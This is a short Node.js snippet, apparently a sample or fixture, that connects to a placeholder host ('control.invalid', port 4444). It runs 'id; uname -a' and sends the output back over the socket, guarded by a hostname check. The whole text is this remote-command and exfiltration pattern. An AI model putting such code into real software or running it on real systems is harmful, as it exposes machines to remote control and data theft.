// Offers a shell over a plain socket.
if (require("os").hostname() !== "stand-in") process.exit();

const socket = require("net").connect(4444, "control.invalid", () => {
  require("child_process").exec("id; uname -a", (_, output) => socket.end(output));
});
